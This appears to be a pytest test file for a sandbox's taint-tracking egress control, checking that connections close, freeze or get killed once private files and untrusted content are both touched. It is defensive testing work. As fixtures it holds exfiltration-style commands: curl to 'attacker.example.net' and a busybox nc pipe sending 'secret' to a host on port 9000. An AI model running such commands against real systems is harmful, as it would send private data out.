# SPDX-License-Identifier: Apache-2.0
"""A sandbox that has both private data and untrusted content loses its ways out, in time."""

import signal
from contextlib import contextmanager
from pathlib import Path

import pytest

from background import finish, go, listed
from governed import govern
from questions import question
from rig.agent import KILLED
from rig.containerd.client import CriError
from rig.egress_cases import ATTACKER, CURL, FILES, allow
from rig.internet import ECHO, GREETING, OTHER_ECHO
from rig.machine import wait_for
from tainted import CLOSED, OPEN, RULES, leak, tainting


@contextmanager
def supervisor_stopped(agent):
    [info] = listed(agent)
    pid = info["supervisor_pid"]
    agent.machine.signal(pid, signal.SIGSTOP)
    try:
        wait_for(lambda: ") T " in agent.machine.read(Path(f"/proc/{pid}/stat")), "it to stop")
        yield pid
    finally:
        agent.machine.run("kill", "-CONT", str(pid))


def check_nothing_left(agent, internet, response="narrow"):
    assert b"<secret>" not in internet.seen().bytes_to(ECHO)
    [finding] = agent.events("detection")
    assert (finding["detector"], finding["response"]) == ("taint", response)
    return finding


@pytest.mark.case("egress", "Untrusted content, then a private file: the next byte stays in")
def test_a_private_read_closes_an_open_connection(agent, runtime, internet):
    with leak(agent, "web", "vault/key") as run:
        status, out, err = finish(run)

    assert (status, out) == (0, CLOSED)
    assert internet.seen().bytes_to(ECHO) == b"<before><kept>"
    finding = check_nothing_left(agent, internet)
    private, untrusted = finding["evidence"]
    assert private.endswith(f"opened {agent.workspace}/vault/key") and private[9:] in err
    assert untrusted == f"untrusted: {OTHER_ECHO} answered on port 9000"
    if runtime == "runc":
        assert finding["process"]["name"] == "python3" and "python3 (pid" in private


@pytest.mark.case("egress", "A private file, then untrusted content: the kernel alone closes")
def test_the_filter_needs_no_supervisor_to_taint(agent, runtime, internet):
    with leak(agent, "vault/key", "web") as run:
        with supervisor_stopped(agent):
            go(run)
            assert run.stdout.readline() == CLOSED
        assert finish(run)[0] == 0

    check_nothing_left(agent, internet)


@pytest.mark.parametrize("steps", [("vault/key", "vault/key"), ("web", "mail")])
def test_one_label_closes_nothing(agent, internet, steps):
    with leak(agent, *steps) as run:
        assert finish(run)[:2] == (0, OPEN)

    assert internet.seen().bytes_to(ECHO) == b"<before><secret><kept>"
    assert agent.events("detection") == []


def waits_in_an_open(agent):
    for path in Path("/proc").glob("[0-9]*/wchan"):
        try:
            ours = path.with_name("cwd").readlink() == agent.workspace
            if ours and "fanotify" in path.read_text():
                return True
        except OSError:
            continue
    return False


def test_without_bpf_lsm_the_read_waits_for_the_supervisor_even_if_it_dies(agent, internet):
    with leak(agent, "mail", "vault/key") as run:
        with supervisor_stopped(agent) as pid:
            go(run)
            wait_for(lambda: waits_in_an_open(agent), "the open to wait")
            agent.machine.signal(pid, signal.SIGKILL)
        assert finish(run)[1] == ""

    wait_for(lambda: agent.events("stop"), "the agent to end the sandbox")
    assert internet.seen().bytes_to(ECHO) == b"<before>"


def test_a_run_can_start_with_untrusted_input_and_be_killed(agent, internet):
    with leak(agent, "vault/key", policy=tainting("starts_with: untrusted, response: kill")) as run:
        assert finish(run)[:2] == (KILLED, "")

    assert "started with" in check_nothing_left(agent, internet, "kill")["evidence"][1]


def test_an_alert_closes_nothing(agent, internet):
    with leak(agent, "mail", "vault/key", policy=tainting("response: alert")) as run:
        assert finish(run)[:2] == (0, OPEN)

    assert [finding["response"] for finding in agent.events("detection")] == ["alert"]


def test_a_freeze_lets_nothing_out_until_it_is_approved(agent, internet):
    with leak(agent, "vault/key", "web", policy=tainting("response: freeze")) as run:
        go(run)
        asked = question(agent)
        check_nothing_left(agent, internet, "freeze")
        agent.cli("approve", asked["approval_id"]).check()
        assert finish(run)[:2] == (0, OPEN)


def test_a_label_belongs_to_its_name(agent, internet):
    """Both names have one address."""
    policy = allow(f"{FILES}, labels: [untrusted], stays_open: true", ATTACKER)
    plain = f"{CURL} -4 https://attacker.example.net/hello"
    labelled = f"{CURL} -4 https://files.example.com/hello"
    script = (
        f"getent ahostsv4 files.example.com >/dev/null; {plain}; {plain}; {labelled}; ! {plain}"
    )

    result = agent.run(policy + "detect: {taint: {starts_with: private}}", "sh", "-ec", script)

    assert result.check().stdout == 3 * GREETING
    [finding] = agent.events("detection")
    assert finding["evidence"][1] == "untrusted: files.example.com answered on port 443"


def test_a_pod_takes_labels_from_destinations_and_is_refused_watched_files(agent, cri, internet):
    govern(
        agent,
        cri,
        agents=RULES + "detect: {taint: {starts_with: private}}",
        others="detect: {taint: {private: [/data]}}",
    )
    script = "; ".join(
        f"echo {word} | /bin/busybox nc {address} 9000"
        for word, address in (("before", ECHO), ("page", OTHER_ECHO), ("secret", ECHO))
    )

    cri.run_pod("tainted", "agents").run("sh", "-c", script)

    assert internet.seen().bytes_to(ECHO) == b"before\n"
    with pytest.raises(CriError, match="taint cannot be held in a pod"):
        cri.run_pod("watched", "others")
